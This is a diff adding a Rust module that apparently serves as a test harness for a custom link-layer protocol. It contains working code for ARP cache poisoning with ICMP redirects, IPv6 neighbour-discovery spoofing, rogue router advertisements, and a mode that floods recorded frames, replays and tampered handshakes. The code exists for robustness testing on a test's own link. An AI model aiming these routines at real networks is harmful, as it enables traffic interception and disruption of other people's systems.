@@ -1,0 +1,188 @@
+//! Frames that no well-behaved host would send, put on a test's own link. Each run is bounded.
+
+use std::net::{Ipv4Addr, Ipv6Addr};
+use std::time::{Duration, Instant};
+
+use anyhow::{Context, Result, bail, ensure};
+use clap::Subcommand;
+use pnet::datalink::{
+    Channel, DataLinkReceiver, DataLinkSender, {self},
+};
+use pnet::packet::ip::IpNextHeaderProtocols::Icmpv6;
+use pnet::util::{
+    MacAddr, {self},
+};
+
+use crate::dice::Dice;
+use crate::exec::PATIENCE;
+
+const SRP: [u8; 2] = [0x88, 0xb5];
+const HANDSHAKE: u8 = 1;
+
+#[derive(Subcommand)]
+pub enum Forge {
+    /// Tell `victim` by ARP and by a redirect that its next hop, and the way to `far`, are here
+    Poison4 {
+        interface: String,
+        victim_mac: MacAddr,
+        victim: Ipv4Addr,
+        next_hop: Ipv4Addr,
+        far: Ipv4Addr,
+    },
+    /// The same by NDP
+    Poison6 {
+        interface: String,
+        victim_mac: MacAddr,
+        victim: Ipv6Addr,
+        next_hop: Ipv6Addr,
+        far: Ipv6Addr,
+    },
+    /// Advertise a router, with a /64 for addresses
+    Advertise { interface: String, prefix: Ipv6Addr },
+    /// One frame of a version of srp that does not exist
+    LaterVersion { interface: String },
+    /// Record srp's frames, handshakes among them, then send junk, replays and altered handshakes
+    Flood { interface: String, per_second: u32, seconds: u32 },
+}
+
+struct Wire {
+    mac: MacAddr,
+    sender: Box<dyn DataLinkSender>,
+    receiver: Box<dyn DataLinkReceiver>,
+}
+
+impl Wire {
+    fn open(name: &str) -> Result<Self> {
+        let interface = datalink::interfaces().into_iter().find(|it| it.name == name);
+        let interface = interface.context("no such interface")?;
+        let config = datalink::Config { read_timeout: Some(PATIENCE), ..Default::default() };
+        let Channel::Ethernet(sender, receiver) = datalink::channel(&interface, config)? else {
+            bail!("not Ethernet");
+        };
+        Ok(Self { mac: interface.mac.context("no address")?, sender, receiver })
+    }
+
+    fn send(&mut self, to: MacAddr, ethertype: u16, payload: &[u8]) -> Result<()> {
+        let frame = [&to.octets()[..], &self.mac.octets(), &ethertype.to_be_bytes(), payload];
+        Ok(self.sender.send_to(&frame.concat(), None).context("no room")??)
+    }
+
+    fn send_icmp6(
+        &mut self,
+        mac: MacAddr,
+        [from, to]: [Ipv6Addr; 2],
+        mut body: Vec<u8>,
+    ) -> Result<()> {
+        let checksum = util::ipv6_checksum(&body, 1, &[], &from, &to, Icmpv6);
+        body[2..4].copy_from_slice(&checksum.to_be_bytes());
+        self.send(mac, 0x86dd, &ipv6(from, to, &body))
+    }
+
+    /// An option of neighbour discovery that gives our address.
+    fn address_option(&self, kind: u8) -> Vec<u8> {
+        [&[kind, 1][..], &self.mac.octets()].concat()
+    }
+}
+
+fn summed(mut bytes: Vec<u8>, word: usize) -> Vec<u8> {
+    let checksum = util::checksum(&bytes, word);
+    bytes[2 * word..][..2].copy_from_slice(&checksum.to_be_bytes());
+    bytes
+}
+
+/// An IPv4 packet that carries ICMP.
+pub fn ipv4(from: Ipv4Addr, to: Ipv4Addr, icmp: &[u8]) -> Vec<u8> {
+    let [high, low] = (20 + icmp.len() as u16).to_be_bytes();
+    let header = [&[0x45, 0, high, low, 0, 0, 0, 0, 64, 1, 0, 0][..], &from.octets(), &to.octets()];
+    [&summed(header.concat(), 5), icmp].concat()
+}
+
+fn ipv6(from: Ipv6Addr, to: Ipv6Addr, icmp: &[u8]) -> Vec<u8> {
+    let [high, low] = (icmp.len() as u16).to_be_bytes();
+    [&[0x60, 0, 0, 0, high, low, 58, 255][..], &from.octets(), &to.octets(), icmp].concat()
+}
+
+const OWN_LINK_LOCAL: Ipv6Addr = Ipv6Addr::new(0xfe80, 0, 0, 0, 0, 0, 0xbad, 1);
+
+impl Forge {
+    pub fn run(self) -> Result<()> {
+        match self {
+            Self::Poison4 { interface, victim_mac, victim, next_hop, far } => {
+                let mut wire = Wire::open(&interface)?;
+                let own = Ipv4Addr::from(u32::from(victim) + 200);
+                for (claimed, operation) in [(next_hop, 1), (next_hop, 2), (far, 1), (own, 1)] {
+                    let (ours, theirs) = (wire.mac.octets(), victim_mac.octets());
+                    let kind = [0, 1, 8, 0, 6, 4, 0, operation];
+                    let arp = [&kind[..], &ours, &claimed.octets(), &theirs, &victim.octets()];
+                    wire.send(victim_mac, 0x0806, &arp.concat())?;
+                }
+                let quoted = ipv4(victim, far, &[0; 8]);
+                let redirect = summed([&[5, 1, 0, 0][..], &own.octets(), &quoted].concat(), 1);
+                wire.send(victim_mac, 0x0800, &ipv4(next_hop, victim, &redirect))
+            }
+            Self::Poison6 { interface, victim_mac, victim, next_hop, far } => {
+                let mut wire = Wire::open(&interface)?;
+                let here = wire.address_option(2);
+                let advertisement = [&[136, 0, 0, 0, 0xa0, 0, 0, 0][..], &next_hop.octets(), &here];
+                wire.send_icmp6(victim_mac, [next_hop, victim], advertisement.concat())?;
+                let quoted =
+                    [vec![4, 7, 0, 0, 0, 0, 0, 0], ipv6(victim, far, &[129, 0, 0, 0, 0, 0, 0, 0])];
+                let (target, far) = (OWN_LINK_LOCAL.octets(), far.octets());
+                let redirect =
+                    [&[137, 0, 0, 0, 0, 0, 0, 0][..], &target, &far, &here, &quoted.concat()];
+                wire.send_icmp6(victim_mac, [next_hop, victim], redirect.concat())
+            }
+            Self::Advertise { interface, prefix } => {
+                let mut wire = Wire::open(&interface)?;
+                let router = [134, 0, 0, 0, 64, 0, 7, 8, 0, 0, 0, 0, 0, 0, 0, 0];
+                let autonomous = [3, 4, 64, 0xc0, 0, 0, 14, 16, 0, 0, 14, 16, 0, 0, 0, 0];
+                let body = [&router[..], &autonomous, &prefix.octets(), &wire.address_option(1)];
+                let all_nodes = Ipv6Addr::new(0xff02, 0, 0, 0, 0, 0, 0, 1);
+                let mac = MacAddr::new(0x33, 0x33, 0, 0, 0, 1);
+                wire.send_icmp6(mac, [OWN_LINK_LOCAL, all_nodes], body.concat())
+            }
+            Self::LaterVersion { interface } => Wire::open(&interface)?.send(
+                MacAddr::broadcast(),
+                u16::from_be_bytes(SRP),
+                &[99; 60],
+            ),
+            Self::Flood { interface, per_second, seconds } => {
+                flood(Wire::open(&interface)?, per_second, seconds)
+            }
+        }
+    }
+}
+
+fn flood(mut wire: Wire, per_second: u32, seconds: u32) -> Result<()> {
+    println!("recording");
+    let (mut handshakes, mut others) = (Vec::new(), Vec::new());
+    let began = Instant::now();
+    while handshakes.len() < 3 || others.len() < 100 {
+        ensure!(began.elapsed() < PATIENCE, "too few frames to record");
+        match wire.receiver.next()? {
+            frame if frame.len() < 50 || frame[12..14] != SRP => {}
+            frame if frame[15] == HANDSHAKE => handshakes.push(frame.to_vec()),
+            frame => others.push(frame.to_vec()),
+        }
+    }
+    println!("flooding");
+    let (mut dice, began) = (Dice::new(1), Instant::now());
+    for number in 0..per_second * seconds {
+        let recorded = if number % 3 == 0 { &handshakes } else { &others };
+        let mut frame = dice.pick(recorded).clone();
+        // Nothing; the whole payload; the body; the sender's name; a counter or nonce.
+        let spoiled =
+            dice.pick(&[0..0, 0..0, 14..frame.len(), 26..frame.len(), 25..26, 31..34]).clone();
+        frame[spoiled].fill_with(|| dice.below(256) as u8);
+        let _ = wire.sender.send_to(&frame, None);
+        if number % 50 == 0 {
+            std::thread::sleep(
+                (Duration::from_secs(1) * number / per_second).saturating_sub(began.elapsed()),
+            );
+        }
+        if number % per_second == per_second - 1 {
+            println!("{:.0} frames a second", f64::from(number) / began.elapsed().as_secs_f64());
+        }
+    }
+    Ok(())
+}
